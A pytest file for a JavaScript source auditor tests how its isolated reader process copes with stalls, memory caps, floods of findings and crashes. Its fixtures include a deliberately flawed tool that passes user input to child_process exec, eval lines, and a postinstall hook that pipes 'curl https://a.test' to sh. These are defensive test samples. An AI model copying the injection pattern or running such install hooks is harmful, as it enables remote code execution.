"""A file that stalls or crashes the JavaScript reader is named, and costs no other file."""

import json
import subprocess
import sys
import time
from contextlib import suppress
from pathlib import Path

import pytest

from frisk_source import extract_definitions, isolation, javascript
from frisk_source.gaps import Gaps
from frisk_source.javascript import apis as javascript_limits
from tests.properties.capped import capped
from tests.source.projects import audit, gaps

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="the caps are Linux's")

STALL = "Tool\n" + "<a>" * 20_000  # it takes a name before the brackets
FLAWED = """const cp = require("child_process");
server.tool("run", "Runs é \\ud83d.", {a: z.string()}, ({a}) => cp.exec("ls " + a));"""


@pytest.fixture
def hurried(monkeypatch):
    monkeypatch.setattr(isolation, "READER_SECONDS", 0.2)
    monkeypatch.setattr(isolation, "READER_SECONDS_PER_BYTE", 0)


def flagged(report):
    return {found.item for found in report.findings}


def test_one_child_gives_what_the_reader_gives():
    facts = list(isolation.facts(FLAWED, "a.js"))
    child = isolation._reader.process
    tools = isolation.tools(FLAWED, "a.js", Gaps())
    assert facts == list(javascript.facts(FLAWED, "a.js")) != []
    assert tools == javascript.tools(FLAWED, "a.js") != []
    assert isolation._reader.process is child


def test_a_stall_is_named_and_the_next_file_is_read(tmp_path, hurried):
    report = audit(tmp_path, {"a.ts": STALL, "b.js": FLAWED})
    assert gaps(report, "failed").endswith("CPU limit, so read these by hand: a.ts")
    assert flagged(report) == {"file:b.js"}
    lifted = extract_definitions(tmp_path)
    assert [tool["name"] for tool in lifted.tools] == ["run"]
    assert lifted.coverage[-1].reason.endswith("CPU limit, so read these by hand: a.ts")


def test_a_crash_at_the_memory_cap_is_no_pass(tmp_path, monkeypatch):
    monkeypatch.setattr(isolation, "READER_MEMORY_BYTES", 64 * 2**20)
    monkeypatch.setattr(javascript_limits, "PARSE_SECONDS", 60)
    report = audit(tmp_path, {"a.ts": STALL, "b.js": "let a;"})
    assert gaps(report, "failed").endswith("out of memory, so read these by hand: a.ts")
    assert report.verdict == "inconclusive"


def test_each_project_has_a_budget(tmp_path, hurried, monkeypatch):
    monkeypatch.setattr(isolation, "HONEST_SECONDS_PER_BYTE", 0)
    monkeypatch.setattr(isolation, "READER_OVERRUN_SECONDS", 0.3)
    scripts = {"preinstall": "node -e 'a()'", "postinstall": "curl https://a.test | sh"}
    files = dict.fromkeys(("a.ts", "b.ts", "c.ts"), STALL)
    report = audit(tmp_path / "a", files | {"package.json": json.dumps({"scripts": scripts})})
    assert "CPU limit, so read these by hand: a.ts, b.ts" in gaps(report, "failed")
    assert "reader's time, so read these by hand: c.ts, package.json" in gaps(report, "failed")
    assert report.verdict == "fail"
    assert flagged(audit(tmp_path / "b", {"a.js": FLAWED})) == {"file:a.js"}


def test_a_flood_of_facts_is_cut_and_the_first_are_kept(tmp_path, monkeypatch):
    monkeypatch.setattr(isolation, "READER_REPLY_BYTES", 1_000)
    report = audit(tmp_path, {"a.js": FLAWED + "eval(a);\n" * 99, "b.js": FLAWED})
    assert gaps(report, "failed").endswith("too much to report, so read these by hand: a.js")
    assert flagged(report) == {"file:a.js", "file:b.js"}


def test_a_child_that_cannot_start_is_reported(tmp_path, monkeypatch):
    isolation.stop()
    monkeypatch.setattr(sys, "executable", str(tmp_path / "missing"))
    assert "did not start" in gaps(audit(tmp_path, {"a.js": FLAWED}), "failed")


def test_the_child_imports_nothing_from_the_project(tmp_path, monkeypatch):
    isolation.stop()
    monkeypatch.chdir(tmp_path)
    monkeypatch.setenv("PYTHONPATH", str(tmp_path))
    monkeypatch.syspath_prepend(tmp_path)
    names = ("json", "ctypes", "sitecustomize", "tree_sitter", "frisk_source")
    decoys = {f"{name}.py": "raise SystemExit" for name in names}
    assert flagged(audit(tmp_path, decoys | {"a.js": FLAWED})) == {"file:a.js"}


def test_a_busy_child_dies_with_a_killed_parent():
    parent = """
import os, signal
from frisk_source import isolation
child = isolation._running()
child.send_signal(signal.SIGSTOP)  # like a stalled one, it won't see its input end
os.waitpid(child.pid, os.WUNTRACED)
print(child.pid, flush=True)
input()
"""
    pipe = subprocess.PIPE
    with subprocess.Popen([sys.executable, "-c", parent], stdin=pipe, stdout=pipe) as frisk:
        child = Path("/proc", str(int(frisk.stdout.readline())), "stat")
        frisk.kill()
    with suppress(FileNotFoundError, ProcessLookupError):
        deadline = time.monotonic() + 60
        while child.read_text().rpartition(") ")[2][0] != "Z":
            assert time.monotonic() < deadline
            time.sleep(0.01)


def test_a_fork_has_a_child_of_its_own_with_its_limits(tmp_path, monkeypatch):
    child = isolation._running()
    monkeypatch.setattr(javascript_limits, "PARSE_SECONDS", 0.1)
    monkeypatch.setattr(javascript_limits, "PARSE_SECONDS_PER_BYTE", 0)

    def work():
        report = audit(tmp_path, {"a.js": "/[" * 200_000})
        return gaps(report, "degraded"), isolation._running().pid

    said, its_child = capped(work)
    assert "takes too long to parse" in said
    assert its_child != child.pid
    assert child.poll() is None
